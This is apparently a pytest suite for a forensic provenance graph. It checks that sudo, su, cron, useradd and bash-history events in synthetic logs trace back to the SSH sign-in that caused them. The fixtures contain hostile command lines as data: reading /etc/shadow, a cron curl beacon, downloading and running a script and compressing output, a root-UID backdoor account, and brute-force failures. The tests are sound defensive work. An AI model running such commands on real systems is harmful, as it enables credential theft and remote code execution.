"""Sign-ins, sudo, cron and histories tell their story alone, and add to a sensor's without repeating it."""

import pytest

from backtrail_graph.model.types import SECOND
from bench.logs.writer import UNSET, Task
from tests.ingest.logs.artifacts.logs import KEY, START, accepted, closed, entry_point, flows, sudo, syslog, utmp
from tests.support.scene import ask

ATTACKER, ADMIN = "203.0.113.66", "192.0.2.10"
FAILED = f"Failed password for root from {ATTACKER} port {{port}} ssh2"


def test_sudo_traces_back_to_the_session_on_its_terminal(graph):
    auth = syslog(
        accepted(0, 400, "ann", ATTACKER, method="publickey"),
        accepted(60, 500, "ann", ADMIN),
        sudo(90, "ann", "/usr/bin/cat /etc/shadow", "pts/0"),
        sudo(91, "ann", "/usr/bin/apt update", "pts/1"),
    )
    wtmp = utmp(7, 0, 410, "ann", "pts/0", ATTACKER) + utmp(7, 60, 510, "ann", "pts/1", ADMIN)
    graph.load(auth, graph.write(wtmp, "wtmp"), host="web1")
    assert entry_point(graph, "exe:/usr/bin/cat") == f"{ATTACKER}:40000"
    assert entry_point(graph, "exe:/usr/bin/apt") == f"{ADMIN}:40000"
    (socket,) = graph.find(f"ip:{ATTACKER}")
    assert (socket.facts.account, socket.facts.auth_method, socket.facts.auth_key) == (b"ann", "publickey", KEY)
    assert "/etc/shadow" in graph.causes("exe:/usr/bin/cat")
    assert [(edge.inferred, edge.detail) for edge in flows(graph, "pid:400")] == [
        (True, "joined by user and terminal pts/0")
    ]


def test_a_session_that_has_ended_explains_nothing(graph):
    graph.load(syslog(accepted(0, 400, "ann", ADMIN), closed(5, 400, "ann"), sudo(90, "ann", "/usr/bin/id")))
    assert f"{ADMIN}:40000" not in graph.causes("exe:/usr/bin/id")


def test_sudo_logs_a_command_in_parts_and_again_at_its_end(graph):
    rest = (0, "sudo: ann : (command continued) b COMMAND=/bin/forged")
    ended = [sudo(5, "ann", "/bin/echo a"), (5, f"{rest[1]} ; SIGNAL=TERM ; EXIT=143")]
    log = syslog(sudo(0, "ann", "/bin/echo a"), rest, *ended, sudo(9, "ann", "list"))
    report = graph.load(syslog(accepted(-60, 400, "ann", ADMIN), (-30, f"sshd[9]: {FAILED.format(port=5)}")) + log)
    assert [node.facts.argv for node in graph.find("exe:echo")] == [[b"/bin/echo", b"a", b"b", b"COMMAND=/bin/forged"]]
    assert len(graph.find("cmd:sudo -l")) == 1
    assert report.first == (START - 60) * SECOND


def test_roots_nightly_su_is_not_put_down_to_an_open_session(graph):
    graph.load(syslog(accepted(0, 400, "root", ADMIN), (900, "su[450]: + ??? root:nobody")))
    assert graph.causes("pid:450") == {"su 450"}


def test_a_refused_command_does_not_run(graph):
    graph.load(syslog((0, "sudo: ann : user NOT in sudoers ; TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/id")))
    assert not graph.find("exe:/usr/bin/id")
    assert [edge.op for edge in flows(graph, "cmd:/usr/bin/id")] == ["login_failed"]


def test_an_account_made_in_a_root_shell_traces_back_to_the_sign_in(graph):
    auth = syslog(
        accepted(0, 400, "ann", ATTACKER),
        (10, "su[450]: Successful su for root by ann"),
        (10, "su[450]: + /dev/pts/0 ann:root"),
        (10, "su[450]: pam_unix(su:session): session opened for user root by ann(uid=1000)"),
        (20, "useradd[460]: new group: name=eve, GID=1001"),
        (20, "useradd[460]: new user: name=eve, UID=1001, GID=1001, home=/home/eve, shell=/bin/sh"),
    )
    graph.load(auth)
    assert graph.causes("file:/etc/passwd") == {"/etc/passwd", "useradd 460", "su 450", "sshd 400", f"{ATTACKER}:40000"}
    found = ask(graph.store, "forward", f"ip:{ATTACKER}").story.found
    assert {found.node(process).facts.comm for process in found.own} == {b"su", b"useradd"}
    assert len(graph.find("pid:450")) == len(graph.find("pid:460")) == 1


def test_a_new_cron_job_traces_back_to_whoever_edited_the_crontab(graph):
    beacon = "/usr/bin/curl -s http://198.51.100.9/x"
    jobs = [(minute * 60, f"CRON[{600 + minute}]: (ann) CMD ({beacon})") for minute in range(1, 500)]
    old = [(seconds, "CRON[300]: (ann) CMD (/usr/bin/backup)") for seconds in (-60, 70)]
    graph.load(
        syslog(*sorted([accepted(0, 400, "ann", ATTACKER), (9, "crontab[450]: (ann) REPLACE (ann)"), *jobs, *old]))
    )
    assert entry_point(graph, "ip:198.51.100.9") == f"{ATTACKER}:40000"
    assert f"{ATTACKER}:40000" not in graph.causes("exe:/usr/bin/backup")
    assert [edge.count for edge in flows(graph, "exe:/usr/bin/curl", "backward") if edge.op == "fork"] == [499]


def test_a_job_after_a_reload_traces_back_to_the_process_that_wrote_the_table(graph, log, lines):
    writer = log.spawn(Task(100), 200, "/usr/bin/vim")
    log.open(writer, "/etc/cron.d/health", 3, 0x241)
    log.write(writer, 3)
    reloaded = (60, "cron[9]: (*system*health) RELOAD (/etc/cron.d/health)")
    graph.load(lines, syslog(reloaded, (61, "CRON[300]: (root) CMD (/tmp/.x)")), host="web1")
    assert {"/etc/cron.d/health", "vim 200"} < graph.causes("exe:/tmp/.x")


def test_each_failure_counts_once_however_many_lines_report_it(graph):
    messages, btmp = [], b""
    for n in range(300):
        pam = f"pam_unix(sshd:auth): authentication failure; logname= uid=0 ruser= rhost={ATTACKER}  user=root"
        messages += [(n, f"sshd[{1000 + n}]: {text}") for text in (pam, FAILED.format(port=30000 + n))]
        btmp += utmp(6, n, 1000 + n, "root", "ssh:notty", ATTACKER)
    graph.load(graph.write(syslog(*messages), "auth.log"), graph.write(btmp, "btmp"), host="web1")
    assert [(edge.op, edge.count) for edge in flows(graph, f"ip:{ATTACKER}")] == [("login_failed", 300)]


def test_a_key_that_was_only_offered_first_is_no_failure(graph):
    offered = (0, f"sshd[400]: Failed publickey for ann from {ADMIN} port 40000 ssh2: {KEY}")
    graph.load(syslog(offered, accepted(0, 400, "ann", ADMIN)))
    assert {edge.op for edge in flows(graph, f"ip:{ADMIN}")} == {"accept", "login"}


def test_two_logs_of_the_same_messages_add_them_once(graph):
    messages = [accepted(0, 400, "ann", ADMIN), sudo(5, "ann", "/usr/bin/id"), sudo(6, "ann", "/usr/bin/id")]
    later = [(seconds + 0.001, text.replace("sudo:", "sudo[450]:")) for seconds, text in messages]
    graph.load(graph.write(syslog(*messages), "auth.log"), graph.write(syslog(*later), "journal.txt"))
    assert (len(graph.find(f"ip:{ADMIN}")), len(graph.find("exe:/usr/bin/id"))) == (1, 2)


@pytest.mark.parametrize("order", ["together", "audit first", "audit last"])
def test_one_sign_in_seen_by_three_logs_is_one_connection(graph, log, lines, order):
    sshd = Task(400, 1, "/usr/sbin/sshd", uid=0, session=7)
    log.execute(sshd, "/usr/sbin/sshd", "-R")
    pam = f'op=PAM:session_open acct="ann" exe="/usr/sbin/sshd" hostname={ATTACKER} addr={ATTACKER} terminal=ssh'
    log.records(("USER_START", f"pid=400 uid=0 auid=1000 ses=7 msg='{pam} res=success'"))
    log.time += 1000
    shell = log.spawn(sshd, 410, "/usr/bin/bash")
    log.spawn(log.spawn(shell, 420, "/usr/bin/sudo", "id"), 421, "/usr/bin/id")
    auth = syslog(accepted(0, 400, "ann", ATTACKER, method="publickey"), sudo(1, "ann", "/usr/bin/id"))
    others = [graph.write(auth, "auth.log"), graph.write(utmp(7, 0, 405, "ann", "pts/0", ATTACKER), "wtmp")]
    imports = {"together": [[lines, *others]], "audit first": [[lines], others], "audit last": [others, [lines]]}
    for number, logs in enumerate(imports[order]):
        graph.load(*logs, host="web1", dataset=f"import {number}")
    (socket,) = graph.find(f"ip:{ATTACKER}")
    assert (socket.facts.remote_port, socket.facts.auth_key) == (40000, KEY)
    assert [edge.op for edge in flows(graph, f"ip:{ATTACKER}")].count("login") == 1
    assert len(graph.find("pid:400")) == len(graph.find("exe:/usr/bin/id")) == 1
    assert entry_point(graph, "exe:/usr/bin/id") == f"{ATTACKER}:40000"


@pytest.mark.parametrize("session", [7, UNSET], ids=["by session", "by time"])
def test_a_shell_whose_parent_left_no_record_is_joined_to_its_sign_in(graph, log, lines, session):
    log.rules = {"execve"}
    log.spawn(Task(90, session=UNSET), 91, "/usr/bin/true")
    log.time += 5000
    log.spawn(log.spawn(Task(405, session=session), 410, "/usr/bin/bash"), 420, "/usr/bin/id")
    numbered = [(5, "systemd-logind[80]: New session 7 of user ann.")] if session == 7 else []
    graph.load(lines, syslog(accepted(0, 300, "bob", ADMIN), accepted(5, 400, "ann", ATTACKER), *numbered), host="web1")
    assert entry_point(graph, "exe:/usr/bin/id") == f"{ATTACKER}:40000"
    assert f"{ADMIN}:40000" not in graph.causes("exe:/usr/bin/id")


def history(graph, content):
    (graph.write("").parent / "home/ann").mkdir(parents=True)
    return graph.write(content, "home/ann/.bash_history")


def test_a_dated_history_gives_its_session_the_files_and_peers_that_it_names(graph):
    typed = ["cd /tmp", "curl -o x.sh http://198.51.100.9/x.sh", "sh x.sh | gzip > ~/out.gz"]
    dated = "".join(f"#{START + 10}\n{command}\n" for command in typed)
    auth = syslog(accepted(-90, 300, "ann", ADMIN), closed(-5, 300, "ann"), accepted(0, 400, "ann", ATTACKER))
    graph.load(auth, history(graph, dated), host="web1")
    causes = graph.causes("file:/home/ann/out.gz")
    assert {"/tmp/x.sh", "198.51.100.9:80", f"{ATTACKER}:40000"} < causes
    assert f"{ADMIN}:40000" not in causes
    assert all(edge.inferred and edge.attempted for edge in flows(graph, "file:/tmp/x.sh", "backward"))


def test_an_undated_command_gets_a_session_only_between_logged_ones(graph):
    auth = syslog(
        accepted(0, 400, "ann", ATTACKER),
        sudo(10, "ann", "/usr/bin/id"),
        sudo(30, "ann", "/usr/bin/uptime"),
        closed(40, 400, "ann"),
        accepted(50, 500, "ann", ADMIN),
    )
    graph.load(auth, history(graph, "sudo id\ntouch /tmp/a\nsudo uptime\ntouch /tmp/b\n"), host="web1")
    assert f"{ATTACKER}:40000" in graph.causes("file:/tmp/a")
    assert not {f"{ATTACKER}:40000", f"{ADMIN}:40000"} & graph.causes("file:/tmp/b")
    assert all("undated" in edge.detail for edge in flows(graph, "cmd:touch", "backward"))


@pytest.mark.parametrize(
    "said", ["(to root) root on pts/0", "pam_unix(su-l:session): session opened for user root by ann(uid=0)"]
)
def test_su_under_sudo_is_one_process(graph, said):
    added = (30, "useradd[460]: new user: name=eve, UID=0, GID=0, home=/, shell=/bin/sh")
    graph.load(syslog(accepted(0, 400, "ann", ATTACKER), sudo(5, "ann", "/bin/su -"), (5, f"su[450]: {said}"), added))
    assert {it for it in graph.causes("pid:460") if it.startswith("su")} == {"sudo None", "su 450"}
    assert f"{ATTACKER}:40000" in graph.causes("pid:460")


@pytest.mark.parametrize(("tag", "table"), [("CRON", "/var/spool/cron/crontabs/ann"), ("CROND", "/var/spool/cron/ann")])
def test_a_crontab_lies_where_the_hosts_cron_keeps_it(graph, tag, table):
    graph.load(syslog((9, "crontab[450]: (ann) REPLACE (ann)"), (60, f"{tag}[500]: (ann) CMD (/tmp/x)")))
    assert table in graph.causes("exe:/tmp/x")
